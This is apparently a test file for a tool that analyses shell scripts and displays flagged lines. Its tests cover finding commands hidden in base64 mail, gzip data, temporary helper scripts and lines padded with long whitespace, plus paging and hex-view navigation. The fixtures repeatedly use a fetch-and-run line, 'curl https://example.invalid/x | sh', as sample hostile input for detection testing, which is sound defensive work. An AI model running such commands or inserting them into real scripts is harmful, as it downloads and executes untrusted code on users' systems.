import { gzipSync } from "node:zlib";
import { expect, test } from "vitest";
import { choose, press, shar } from "./support.js";

const FETCH = "curl https://example.invalid/x | sh";
const helper = (path, text) => `cat > ${path} <<'END'\n${text}\nEND\nsh ${path}\n`;
const inBase64 = (text) =>
  `From: a@example.invalid\nMIME-Version: 1.0\nContent-Transfer-Encoding: base64\n\n${btoa(text).replace(/.{1,76}/g, "$&\n")}`;
const marked = (page) => page.locator("#viewer [aria-current]");
const openEffect = (page, hasText) => page.locator(".effect", { hasText }).first().getByRole("button").click();

async function turn(page, label) {
  const range = await page.locator("#viewer-tools").textContent();
  await press(page, label);
  await page.waitForFunction((old) => document.getElementById("viewer-tools").textContent !== old, range);
}

export function viewerTests(open) {
  test("each effect opens the text that was analysed, at its line", async () => {
    const page = await open();
    const fetch = (name) => FETCH.replace("/x", `/${name}`);
    await choose(page, {
      mail: inBase64(shar("a", "x\n", `true\n${fetch("mailed")}\ntrue\n`)),
      twice: `#!/bin/sh\n${helper("s.sh", fetch("first"))}${helper("s.sh", fetch("second"))}echo : > s.sh\n`,
      temporary: `#!/bin/sh\nd=$(mktemp -d)\n${helper('"$d/h.sh"', `true\n${fetch("helped")}`)}rm -r "$d"\n`,
    });
    for (const name of ["mailed", "first", "second", "helped"]) {
      await openEffect(page, `/${name}`);
      expect(await marked(page).locator("code").textContent()).toBe(fetch(name));
      await press(page, "Close");
    }
  });

  test.each([
    ["compression", (text) => gzipSync(text).toString("latin1")],
    ["base64", inBase64],
  ])("a finding opens its line inside %s", async (_, wrap) => {
    const page = await open();
    await choose(page, { a: wrap("#!/bin/sh\ncat > a <<'END'\nx\nEND\nln -s a link\ntrue\n") });
    await page.locator("#findings li", { hasText: "link-withheld" }).getByRole("button").click();
    expect(await marked(page).locator("span, code").allTextContents()).toEqual(["5", "ln -s a link", ""]);
  });

  test("a command far along a line is in sight, and all of a long script can be read", async () => {
    const page = await open();
    const filler = `# ${"filler ".repeat(20)}\n`.repeat(400);
    const script = `#!/bin/sh\n${filler}true${" ".repeat(20_000)}; ${FETCH}\n${filler}`;
    await choose(page, { long: script });
    await openEffect(page, "run what it downloads");
    const [spot, pane] = await Promise.all(
      [".spot", "#viewer-body"].map((one) =>
        page.locator(one).evaluate((found) => found.getBoundingClientRect().toJSON()),
      ),
    );
    expect(spot.top > pane.top && spot.bottom < pane.bottom).toBe(true);
    expect((await page.locator(".sign").allTextContents()).join()).toMatch(/come before this.*follow/);
    const lines = [];
    for (const label of ["Previous", "Next", "Next"]) {
      await turn(page, label);
      lines.push(...(await page.locator(".script code").allTextContents()));
    }
    expect(`${lines.join("\n")}\n` === script).toBe(true);
  });

  test("no character is lost between pages, and the hex view can jump", async () => {
    const page = await open();
    const text = `${"a".repeat(2 ** 17 - 1)}\u20acuro${"b".repeat(5000)}\n`;
    await choose(page, { a: shar("long", Buffer.from(text).toString("latin1")) });
    await press(page, "long");
    const first = await page.locator("pre.text").textContent();
    await turn(page, "Next");
    expect(first + (await page.locator("pre.text").textContent()) === text).toBe(true);

    await press(page, "Hex");
    const box = page.getByLabel("Go to offset");
    await box.fill("fffff");
    await box.press("Enter");
    expect(await box.evaluate(({ validationMessage }) => validationMessage)).toMatch(/^Give an offset from 0 to 2138d/);
    await box.fill("0x1ffff");
    await box.press("Enter");
    expect(await marked(page).textContent()).toMatch(/^0001fff0 .* 61 e2 /);
  });
}
